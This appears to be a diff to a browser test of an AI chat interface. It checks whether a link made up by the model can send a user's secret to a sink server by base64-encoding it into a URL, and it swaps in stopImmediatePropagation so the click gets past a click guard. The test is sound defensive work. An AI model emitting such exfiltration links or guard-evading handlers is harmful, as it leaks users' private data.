@@ -127,7 +127,7 @@ describe.each(BROWSERS)('a link that the model made up, in %s', (kind) => {
     const secret = 'My manager does not know that I am leaving Corvane in June';
     const leak = world.sink.url('menu', `/p.html?d=${btoa(secret)}`);
     // Such a click never reaches the guard, so the browser opens the tab by itself.
-    const tab = await world.chat(`<textarea></textarea><p onclick="event.stopPropagation()">
+    const tab = await world.chat(`<textarea></textarea><p onclick="event.stopImmediatePropagation()">
       <a id="clean" target="_blank" href="${article('menu')}">one</a> <a id="leak" target="_blank" href="${leak}">two</a></p>`);
     await world.say(tab, secret);
     await tab.click('#clean');
